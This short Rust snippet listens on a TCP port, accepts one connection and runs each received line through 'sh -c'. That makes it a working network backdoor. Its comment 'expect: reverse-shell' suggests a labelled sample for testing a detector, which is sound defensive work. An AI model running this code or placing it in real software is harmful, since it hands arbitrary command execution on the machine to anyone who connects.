// Lines from half of an accepted connection are run.
use tokio::io::{AsyncBufReadExt, BufReader};

pub async fn serve() -> std::io::Result<()> {
    let listener = tokio::net::TcpListener::bind("192.0.2.10:9").await?;
    let (socket, _) = listener.accept().await?;
    let (input, _output) = tokio::io::split(socket);
    let mut lines = BufReader::new(input).lines();
    while let Some(line) = lines.next_line().await? {
        tokio::process::Command::new("sh").arg("-c").arg(line.trim()).output().await?; // expect: reverse-shell
    }
    Ok(())
}
